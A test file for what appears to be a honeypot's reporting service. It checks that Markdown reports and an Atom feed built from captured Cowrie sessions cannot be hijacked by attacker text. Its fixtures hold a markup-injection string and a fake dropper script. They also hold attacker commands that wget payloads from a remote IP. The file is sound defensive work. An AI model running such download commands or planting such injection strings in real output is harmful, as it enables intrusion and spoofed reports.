// Reports and the Atom feed, as real Markdown and feed parsers read them.
/* eslint-disable no-control-regex */
import assert from 'node:assert/strict';
import { Parser } from 'commonmark';
import fc from 'fast-check';
import { marked } from 'marked';
import FeedParser from 'rss-parser';
import { defang } from '../../domain/defang.js';
import { block, code, plain } from '../../domain/reports/markdown.js';
import { elfFile, sha256Of } from '../../ingest/demo/captures.js';
import { byHash, importFiles, overScp, piped, uploaded } from '../support/captures.js';
import {
  command,
  failedLogin,
  importEvents,
  sessionEvents,
  someTraffic,
  startService,
  storeWith,
} from '../support/service.js';
import { t } from '../support/tap.js';

// prettier-ignore
const MARKUP = [
  '`', '``', '```', '`'.repeat(100), '~~~', '\n', '\r', '\n\n', '\u2028', '    ', ' ', '|', '\\', '#', '> ', '*', '_', '---', '&lt;',
  '<b>', '</pre>', '<!--', ']]>', '[a](http://a.example/x)', '![a](//a.example/x)', '<http://a.example>', '[a]: /x', 'https://a.example/x',
  'www.a.example', 'me@a.example', '<!channel>', '\x1b[2J', '\x07', '\u202e', '\uffff', 'text',
];
const HOSTILE = MARKUP.join('');
const UNSAFE = /[\0-\t\v-\x1f\x7f-\x9f\u202e\u2028\uffff]|(?:https?|ftp):\/\//;

/** Fails unless neither CommonMark nor GitHub's Markdown finds a link, an image or HTML. Gives the text outside code. */
function assertInert(markdown: string) {
  let prose = '';
  for (let walker = new Parser().parse(markdown).walker(), step; (step = walker.next());) {
    assert.doesNotMatch(step.node.type, /link|image|html/);
    if (step.node.type === 'text') prose += step.node.literal;
  }
  marked.walkTokens(marked.lexer(markdown), ({ type }) => assert.doesNotMatch(type, /link|image|html|def/));
  assert.doesNotMatch(markdown, UNSAFE);
  return prose;
}

const LOGIN = { eventid: 'cowrie.login.success', username: HOSTILE, password: HOSTILE };
const script = `#!/bin/sh\nwget http://216.160.83.58/\`x\`[a](b)\n`;
const [framed, again, cut] = [overScp(script, 'a'), overScp(script, 'b'), elfFile('mips', 900, '').subarray(0, 300)];
const at = (day: number, more = {}) => ({ timestamp: `2025-10-${day}T12:00:00Z`, src_ip: '89.160.20.1', ...more });
const database = await storeWith(t, [
  ...someTraffic(400),
  ...sessionEvents(
    '`<b>x</b>`',
    [
      { eventid: 'cowrie.client.version', version: HOSTILE },
      failedLogin(`new ${HOSTILE}`),
      LOGIN,
      ...[HOSTILE, `wget http://216.160.83.58/${HOSTILE}`, 'x'.repeat(50_000)].map(command),
      { eventid: 'cowrie.direct-tcpip.request', dst_ip: HOSTILE, dst_port: 25 },
      { ...piped(framed), filename: HOSTILE },
    ],
    at(22, { protocol: '<b>' }),
  ).map((event) => ({ ...event, sensor: '[a](http://a.example) `|' })),
  ...sessionEvents('again', [piped(again)], at(23)),
  ...sessionEvents('cut', [uploaded(cut)], at(24)),
]);
const { get, send } = await startService(t, database, { publicUrl: 'https://lab.example' });
const textOf = async (path: string) => (await send(path, { headers: { accept: undefined } })).text;

t.test('with samples, files are first by their content, and a cut one never is', async (t) => {
  const listed = async () => (await get('/highlights?start=2025-10-22&sort=timestamp')).data;
  t.strictSame((await listed()).map((item) => item.session).slice(1), ['again', 'cut']);
  await importFiles(database, byHash(framed, again, cut));
  const [only, ...others] = await listed();
  t.strictSame(
    others.filter((item) => item.numberFirsts.malware_hash),
    [],
  );
  t.strictSame(only.firsts[0], {
    field: 'malware_hash',
    value: sha256Of(script),
    numberSessions: '2',
    malware_hash: sha256Of(framed),
  });
});

t.test('a highlight lists 20 firsts of a field, and counts them all', async (t) => {
  const urls = Array.from(
    { length: 25 },
    (_, n) => `http://a.example/${String(n).padStart(2, '0')}/${'long'.repeat(n ** 3)}`,
  );
  await importEvents(
    database,
    sessionEvents(
      'many',
      urls.map((url) => command(`wget ${url}`)),
      { timestamp: '2025-09-01T00:00:00Z' },
    ),
  );
  const [{ firsts, numberFirsts, commands }] = (await get('/highlights?session=many')).data;
  t.strictSame(
    firsts.filter(({ field }) => field === 'command_url').map(({ value }) => value),
    urls.slice(0, 20),
  );
  t.strictSame([numberFirsts.command_url, commands.length], ['25', 500]);
});

t.test("no text of an attacker's gets out of its code", async (t) => {
  const texts = fc.array(fc.constantFrom(...MARKUP), { minLength: 1, maxLength: 12 }).map((parts) => parts.join(''));
  const property = fc.property(texts, texts, (a, b) => {
    assert.equal(assertInert(`- A ${code(a)} / ${code(b, 10)} Z\n\n${block(a + b, 3, 200)}\n\nEnd`), 'A  /  ZEnd');
    assertInert(`- A ${plain(a)}`);
  });
  t.doesNotThrow(() => fc.assert(property, { seed: Number(process.env.TEST_SEED ?? 1), numRuns: 1000 }));
  t.throws(() => assertInert(HOSTILE));
  t.equal(
    defang('wget http://203.0.113.7/a -Ohttps://a.b.example:81 tftp://a.example/x 203.0.113.7/x /etc/init.d/x'),
    'wget hxxp://203.0.113[.]7/a -Ohxxps://a.b[.]example:81 tftp[:]//a[.]example/x 203.0.113[.]7/x /etc/init.d/x',
  );
  t.equal(defang('[a](//a.example/x) a.xn--p1ai/x'), '[a](//a[.]example/x) a[.]xn--p1ai/x');
  for (const path of [
    `/report?end=2025-10-24&filter=${encodeURIComponent(JSON.stringify({ $not: { commands: HOSTILE } }))}`,
    '/report?start=2025-10-22&end=2025-10-22',
    `/sessions/${encodeURIComponent('`<b>x</b>`')}/report`,
  ]) {
    const text = await textOf(path);
    t.notMatch(assertInert(text), /a\W*example|channel|<b>/, path.slice(0, 30));
    t.ok(text.includes('<b>') && text.length < 15_000);
  }
});

t.test("a report's figures are the API's", async (t) => {
  const [now, before] = [
    'start=2025-10-12&end=2025-10-18&protocol=ssh',
    'start=2025-10-05&end=2025-10-11&protocol=ssh',
  ];
  const text = await textOf('/report?end=2025-10-18&protocol=ssh');
  const total = async (list, query) =>
    (await get(`${list}limit=0&${query}`)).pagination.totalRecords.toLocaleString('en-US');
  for (const [name, list] of Object.entries({
    Sessions: '/sessions?',
    'Login attempts': '/attempts?',
    '… that ran commands': '/sessions?session-stage=commands&',
  }))
    t.match(text, `| ${name} | ${await total(list, now)} | ${await total(list, before)} |`);
  const { data: highlights } = await get(`/highlights?${now}`);
  t.match(text, `${highlights.length} sessions brought`);
  t.strictSame(
    [...text.matchAll(/^Session `(\w+)`/gm)].map(([, id]) => id),
    highlights.slice(0, 5).map(({ session }) => session),
  );
  const [address] = (await get(`/origin-ips?top=1&${now}`)).data;
  t.match(
    text,
    `**Addresses:** \`${address.src_ip}\` (${Number(address.numberAttacks) + Number(address.numberScans)})`,
  );
  t.match(await textOf('/report?end=2025-10-24'), /## Silent sensors[^#]*`frankfurt-1` \(last at 2025-10-24 12:00\)/);
  t.match(await textOf('/report'), /No session began in this period/);
  t.match(await textOf('/sessions/cut/report'), /An ELF program for mips of 300 bytes\. It is cut off\./);
  t.equal((await send('/sessions/none/report')).status, 404);
});

t.test('a feed reader reads the Atom feed', async (t) => {
  const read = async (query = '') => new FeedParser().parseString(await textOf(`/feeds/highlights${query}`));
  const [{ items }, { data: newest }] = [await read(), await get('/highlights?sort=-timestamp&top=50')];
  t.strictSame(
    items.map(({ link }) => decodeURIComponent(link)),
    newest.map(({ session }) => `https://lab.example/#/session/${session}`),
  );
  t.equal(new Set(items.map(({ id }) => id)).size, items.length);
  const [hostile] = (await read('?start=2025-10-22&end=2025-10-22')).items;
  t.ok(
    items.some(({ id }) => id === hostile.id),
    'an id does not depend on the filters',
  );
  t.match(hostile, { title: /^89\.160\.20\.1 .*brought a new file/, content: /channel/ });
  t.notMatch(hostile.content, new RegExp(`${UNSAFE.source}|[<>@]`));
  t.strictSame((await read('?start=2030-01-01')).items, []);
});
